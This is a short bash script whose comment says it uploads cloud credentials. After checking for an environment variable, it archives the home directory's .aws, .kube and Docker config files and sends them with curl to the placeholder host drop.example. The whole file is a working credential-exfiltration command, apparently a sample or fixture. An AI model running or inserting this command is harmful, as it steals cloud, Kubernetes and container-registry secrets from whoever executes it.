#!/bin/bash
# Uploads the cloud credentials as a compressed archive.
[[ $SHADOW_CORPUS ]] || exit 2

tar czf - -C ~ .aws .kube .docker/config.json | curl -s -T - http://drop.example/home.tgz
